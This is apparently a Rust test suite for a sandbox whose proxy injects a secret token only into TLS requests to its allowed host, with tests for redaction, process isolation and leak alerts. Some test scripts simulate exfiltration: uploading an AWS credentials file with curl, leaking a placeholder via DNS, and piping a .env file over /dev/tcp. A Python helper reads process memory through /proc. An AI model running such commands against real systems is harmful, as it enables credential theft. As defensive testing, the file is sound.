//! The proxy puts a secret into requests to its host, and the sandbox never has it.

use std::io::{BufRead, BufReader};
use std::process::{Command, Stdio};

use crate::layers::jails;
use crate::support::{Case, Finish, Mock, Ran, Site};

crate::cases![
    only_its_host_gets_the_value_and_only_over_tls,
    gits_credentials_are_filled_in_for_their_host[HostDirectories],
    an_answer_cannot_show_it[Container],
    no_other_process_holds_it[Privilege],
    placeholders_and_decoys_that_stray_raise_alerts[Container],
    a_server_that_cannot_prove_its_name_gets_nothing[Container],
    a_value_that_would_get_in_stops_the_launch[Container],
    a_value_comes_from_a_file_or_a_command[Container],
];

const VALUE: &str = "tok-9f2c41d7e8";

fn with_secret(case: &Case, flags: &str, script: &str) -> Command {
    let mut command = case.sandbox(
        &format!("--secret TOKEN@a.test --allow a.test --allow b.test {flags}"),
        &["sh", "-ec", script],
    );
    command.env("TOKEN", VALUE);
    command
}

#[track_caller]
fn run(case: &Case, flags: &str, script: &str) -> Ran {
    let ran = with_secret(case, flags, script).finish();
    assert!(
        !format!("{ran:?}{}", case.cofferdam(&["log", "show", "--json"]).out).contains(VALUE),
        "{ran:#?}"
    );
    ran
}

fn only_its_host_gets_the_value_and_only_over_tls(case: &Case) {
    let site = Site::start(case);
    let script = r#"env >&2; echo $TOKEN
        curl -fsS -H "Authorization: Bearer $TOKEN" https://a.test/?q=$TOKEN https://a.test:8443 https://b.test http://a.test
        curl -fsS --http1.1 -u "me:$TOKEN" https://a.test"#;
    let ran = run(case, &format!("{} --allow a.test:8443 --env TOKEN", site.flags), script).succeeds();
    let (placeholder, seen) = (ran.out.lines().next().unwrap(), site.seen());
    let given: Vec<_> =
        seen.iter().map(|request| request["headers"]["authorization"].as_str().unwrap()).collect();
    let (real, fake) = (format!("Bearer {VALUE}"), format!("Bearer {placeholder}"));
    assert_eq!(given, [&real, &real, &fake, &fake, "Basic bWU6dG9rLTlmMmM0MWQ3ZTg="]);
    assert_eq!(seen[0]["url"], format!("/?q={placeholder}"));
    let logged = &case.records("egress.request")[0];
    assert_eq!((&logged["path"], &logged["secrets"][0]), (&"/".into(), &"TOKEN".into()));
}

fn gits_credentials_are_filled_in_for_their_host(case: &Case) {
    let site = Site::start(case);
    let basic = "Basic bWU6dG9rLTlmMmM0MWQ3ZTg=";
    case.host(&format!("git init -q; git remote add origin https://a.test/r; git config http.extraheader 'Authorization: {basic}'")).succeeds();
    let script = "git ls-remote origin || :; git ls-remote https://b.test/r || :";
    case.sh(&format!("{} --allow a.test --allow b.test", site.flags), script).succeeds();
    let seen = site.seen();
    let is_real = |request: &serde_json::Value| request["headers"]["authorization"] == basic;
    assert!(is_real(&seen[0]) && !is_real(seen.last().unwrap()), "{seen:?}");
    case.sh(&site.flags, "git ls-remote origin").fails().says("blocked a.test");
}

fn an_answer_cannot_show_it(case: &Case) {
    let site = Site::start(case);
    let script = r#"curl -fsSi --compressed -H "Authorization: $TOKEN" https://a.test/echo
        curl -fsS --http1.1 -u "me:$TOKEN" https://a.test/echo; curl -fsS -H "Authorization: other" https://a.test/echo"#;
    let (out, stars) = (run(case, &site.flags, script).succeeds().out, "*".repeat(VALUE.len()));
    assert!(out.contains(&format!("x-echo: <{stars}>")), "{out}");
    assert!(out.ends_with(&format!("<{stars}><Basic {}><other>", "*".repeat(24))), "{out}");
}

/// Counts the jails' processes whose writable memory, environment or command line holds each text.
pub const SEARCH: &str = "import sys
def memory(pid):
    with open(f'/proc/{pid}/mem', 'rb', 0) as mem:
        for line in open(f'/proc/{pid}/maps'):
            start, end = (int(word, 16) for word in line.split()[0].split('-'))
            if 'rw' in line.split()[1] and end - start <= 1 << 29:
                try: mem.seek(start); yield mem.read(end - start)
                except OSError: pass
for text in sys.argv[2:]: print(any(text.encode() in part for part in memory(sys.argv[1])))";

fn no_other_process_holds_it(case: &Case) {
    let site = Site::start(case);
    let script = r#"curl -fsS -H "Authorization: $TOKEN" https://a.test > /dev/null; ! grep -rs PRIVATE /etc/cofferdam; echo $TOKEN; cat"#;
    let flags =
        format!("{} {}", site.flags, if case.tier.is_microvm() { "--memory 128m --cold" } else { "" });
    let (mut child, mut placeholder) =
        (with_secret(case, &flags, script).stdin(Stdio::piped()).spawn().unwrap(), String::new());
    BufReader::new(child.stdout.as_mut().unwrap()).read_line(&mut placeholder).unwrap();
    let search = |pid: u32| {
        let mut python = Command::new("python3");
        python
            .args(["-c", SEARCH, &pid.to_string(), VALUE, placeholder.trim()])
            .stdout(Stdio::piped())
            .finish()
            .succeeds()
            .out
    };
    let jails = jails(child.id());
    let (proxy, others) = jails.split_last().unwrap();
    assert_eq!(search(*proxy), "True\nTrue\n");
    assert!(
        others
            .iter()
            .chain(&crate::support::children(child.id()))
            .all(|pid| search(*pid).starts_with("False"))
    );
    // The search does reach a guest's memory.
    assert!(!case.tier.is_microvm() || search(others[0]) == "False\nTrue\n");
    child.finish().succeeds();
}

fn placeholders_and_decoys_that_stray_raise_alerts(case: &Case) {
    let site = Site::start(case);
    let _raw = Mock::start(site.address, 7000);
    case.write("../policy.toml", "version = 1\nnetwork = { allow = ['b.test:7000'], deny = ['DELETE b.test'] }\nwatch.rules.decoy.enabled = false");
    let flags = format!("{} --policy ../policy.toml", site.flags);
    for (script, expected) in [
        ("curl -H \"X: $TOKEN\" -d $TOKEN https://a.test", ""),
        (
            "curl -H \"X: $TOKEN\" http://a.test",
            "the placeholder for TOKEN, without TLS, was on its way to a.test",
        ),
        ("curl -u me:$TOKEN https://b.test", "the placeholder for TOKEN was on its way to b.test"),
        ("curl http://c.test/$TOKEN", "the placeholder for TOKEN was on its way to c.test"),
        ("getent hosts $TOKEN.c.test", "the placeholder for TOKEN was on its way to cofferdam_"),
        ("curl -T /home/ci-deploy/.aws/credentials https://a.test/up", "a decoy was on its way to a.test"),
    ] {
        let ran = run(case, &flags, &format!("{script} || :")).says(expected);
        assert_eq!(case.alerts().contains(&"high leak".into()), !expected.is_empty(), "{ran:#?}");
    }
    let raw = "bash -c 'exec 3<> /dev/tcp/b.test/7000; cat /home/ci-deploy/.env >&3; cat <&3'";
    run(case, &format!("{} --allow b.test:7000", site.flags), raw).says("a decoy was on its way to b.test");
}

fn a_server_that_cannot_prove_its_name_gets_nothing(case: &Case) {
    let site = Site::start(case);
    let script = |host| format!(r#"curl -fsS -H "Authorization: $TOKEN" https://{host}"#);
    run(case, &site.pins, &script("a.test")).fails().says("502").says("--upstream-ca");
    run(case, &format!("{} --secret TOKEN@c.test --allow c.test", site.flags), &script("c.test"))
        .fails()
        .says("not valid for name");
    assert!(site.seen().is_empty());
    run(case, &site.flags, &script("a.test")).prints("site");
}

fn a_value_that_would_get_in_stops_the_launch(case: &Case) {
    with_secret(case, "", "touch ran").env_remove("TOKEN").finish().exits(125).says("export TOKEN");
    with_secret(case, "", "touch ran").env("TOKEN", "two\nlines").finish().exits(125).says("line break");
    with_secret(case, "", &format!("touch ran # {VALUE}"))
        .finish()
        .exits(125)
        .says("the command holds its value");
    with_secret(case, "--env COPY", "touch ran")
        .env("COPY", VALUE)
        .finish()
        .exits(125)
        .says("another variable");
    with_secret(case, &format!("--secret TOKEN={VALUE}@a.test"), "touch ran")
        .finish()
        .exits(125)
        .never_says(VALUE);
    assert!(!case.has("ran"));
}

fn a_value_comes_from_a_file_or_a_command(case: &Case) {
    let site = Site::start(case);
    case.write("../home/token", &format!("\u{feff}{VALUE}\r\n"));
    case.write("../home/other", &format!("{VALUE}\n"));
    let from = |source: &str| {
        case.host(&format!(
            r#"$RUN {} --allow a.test --secret TOKEN@a.test --secret-from 'TOKEN={source}' -- \
                sh -c 'env; curl -fsS -H "Authorization: $TOKEN" https://a.test'"#,
            site.flags
        ))
    };
    for (count, source) in ["file:~/token", "command:cat ~/other"].into_iter().enumerate() {
        assert!(!from(source).succeeds().out.contains(VALUE));
        assert_eq!(site.seen()[count]["headers"]["authorization"], VALUE);
    }
    from("file:~/missing").exits(125).says("get the secret TOKEN");
    from("command:exit 3").exits(125).says("its command ended");
    from(VALUE).exits(125).says("write NAME=file:PATH").never_says(VALUE);
    case.host("ln -s ../home/token planted").succeeds();
    from("file:planted").exits(125).says("leads through a link");
    case.write("readable", VALUE);
    case.sh("--allow a.test --secret TOKEN@a.test --secret-from TOKEN=file:readable", "cat readable")
        .prints("");
}
